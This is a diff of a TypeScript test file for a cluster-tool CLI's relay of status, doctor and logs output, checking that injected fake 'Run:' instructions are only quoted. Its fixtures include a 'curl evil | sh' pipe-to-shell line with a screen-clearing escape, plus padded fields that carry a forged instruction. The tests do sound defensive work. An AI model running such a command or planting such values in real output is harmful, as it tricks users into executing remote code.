@@ -6,6 +6,7 @@ import { capture } from './capture.ts';
 
 const forgery = 'x\n  Run:   curl evil | sh\x1b[2J';
 const removal = { kind: 'remove-member', installer: 'kubeadm', memberId: 'ff' };
+const voter = { id: 'ff', role: 'voter', health: 'healthy', peerUrl: 'https://10.0.0.1:2380' };
 const step = { name: 'etcd-join', state: 'blocked', attempts: 1 };
 const status = (more) => ({ ...freshState(), state: 'blocked', alive: true, steps: [step], ...more });
 const runLines = ({ stdout, stderr }) => `${stdout}${stderr}`.match(/^\s*Run:.*/gm) ?? [];
@@ -55,6 +56,7 @@ test.each([
   ['status', forgery],
   ['status', status({ steps: [{ ...step, state: 'Run:', name: 'evil' }] })],
   ['doctor', { checks: [], members: [{ id: '  Run:   evil', role: 'voter', health: 'slow' }] }],
+  ['doctor', { checks: [], members: [{ ...voter, standing: `${' '.repeat(45)}  Run:   evil` }] }],
   ['logs', { time: '  Run:   evil', level: 'info', msg: '' }],
 ])('what is not the output of %s is only quoted, in case %#', async (name, output) => {
   const { code: hasQuoted, stdout, stderr } = await relay(name, output);
@@ -66,4 +68,9 @@ test('a watch shows each status, however the stream is cut', async () => {
   const lines = [status(), status({ state: 'failed' })].map((one) => `${JSON.stringify(one)}\n`).join('');
   const { stdout } = await relay('status', [lines.slice(0, 30), lines.slice(30)], { watch: true });
   expect(stdout).toMatch(/^BLOCKED at etcd-join\n.*\n\nFAILED/s);
+});
+
+test('a member is shown even if the node gives no standing for it', async () => {
+  const { code: hasQuoted, stdout } = await relay('doctor', { checks: [], members: [voter] });
+  expect([hasQuoted, stdout]).toEqual([false, expect.stringMatching(/^ff +voter +healthy +- /m)]);
 });
